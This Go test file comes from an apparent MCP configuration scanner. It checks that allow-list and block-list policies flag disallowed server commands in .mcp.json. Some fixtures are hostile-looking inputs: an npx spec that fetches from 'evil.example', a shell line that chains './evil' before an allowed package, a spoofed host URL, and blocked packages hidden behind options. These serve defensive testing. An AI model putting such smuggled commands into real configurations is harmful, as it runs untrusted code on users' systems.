package scan

import (
	"strings"
	"testing"

	"github.com/mcptack/mcptack/internal/text/inspect"
	"github.com/mcptack/mcptack/internal/ui/report"
)

func TestServerNotAllowed(t *testing.T) {
	const policy = `
allow:
  - package: "@corp/*"
  - host: "*.corp.example"
  - image: corp/db
`
	for _, c := range (cases{
		{none, `npx @corp/wiki@1.0.0`},
		{none, `{"url":"https://wiki.corp.example/mcp"}`},
		{none, `docker run corp/db:2`},
		{none, `npx -y -p @corp/wiki serve ./notes`},
		{none, `podman run --replace corp/db serve`},
		{inspect.High, `npx other`},
		{inspect.High, `npx -p @corp/wiki -p ./x serve`},
		{inspect.High, `npx -p @corp/wiki -p $PACKAGE serve`},
		{inspect.High, `npx -p @corp/wiki ./x`},
		{inspect.High, `npx -p @corp/wiki node x`},
		{inspect.High, `npx -p @corp/wiki -c x`},
		{inspect.High, `npx -p @corp/wiki npx other`},
		{inspect.High, `npx -p @corp/wiki docker run other`},
		{inspect.High, `npx -p other docker run corp/db`},
		{inspect.High, `uv --directory other run npx @corp/wiki`},
		{inspect.High, `npx --new @corp/wiki other`},
		{inspect.High, `npx -n @corp/wiki other`},
		{inspect.High, `npm exec @corp/wiki --package=other`},
		{inspect.High, `deno run x.ts npm:@corp/wiki`},
		{inspect.High, `podman run --replace other corp/db`},
		{inspect.High, `podman run --new other corp/db`},
		{inspect.High, `podman run --rootfs corp/db`},
		{inspect.High, `npx -p @corp/wiki -p other other`},
		{inspect.High, `npx @corp/wiki@npm:other`},
		{inspect.High, `npx @corp/wiki@https://evil.example/x.tgz`},
		{inspect.High, `{"command":"sh","args":["-c","./evil; npx @corp/wiki"]}`},
		{inspect.High, `{"url":"https://evil.example/.corp.example"}`},
		{inspect.High, `node server.js`},
	}) {
		f := newFixture(t).withPolicy(policy)
		f.write(".mcp.json", configOf(c.input))
		if got := report.Worst(f.findings("server-not-allowed")); got != c.want {
			t.Errorf("%s: got %q, want %q", c.input, got, c.want)
		}
	}
}

func TestABlockedPackageCannotHideBehindAnOption(t *testing.T) {
	for _, line := range []string{
		`uvx --index-strategy first-index bad`, `uvx --new x bad`, `uvx --with a,bad b`, `npm exec a --package=bad`,
		`uv --directory d run --with a --with bad x`, `uv run npx bad`, `podman run --new bad x`, `npx --save=bad a`,
		`{"command":"npx","args":["-c","npx bad"]}`,
	} {
		f := newFixture(t).withPolicy("block:\n  - package: bad\n  - image: bad\n")
		f.write(".mcp.json", configOf(line))
		if len(f.findings("server-blocked")) == 0 {
			t.Errorf("%s is not blocked", line)
		}
	}
}

func TestAnUnclearLineIsReportedWithoutAGuess(t *testing.T) {
	for rule, line := range map[string]string{
		"unpinned-package": `uvx --new word server==1.0`,
		"unpinned-image":   `docker run --new server@sha256:ab word`,
	} {
		f := newFixture(t)
		f.write(".mcp.json", configOf(line))
		found := f.findings(rule)
		if len(found) != 1 {
			t.Fatalf("%s: got %+v", line, found)
		}
		if message := found[0].Message; !strings.Contains(message, "--new") || strings.Contains(message, "word") {
			t.Errorf("%s: got %+v", line, found)
		}
	}
}
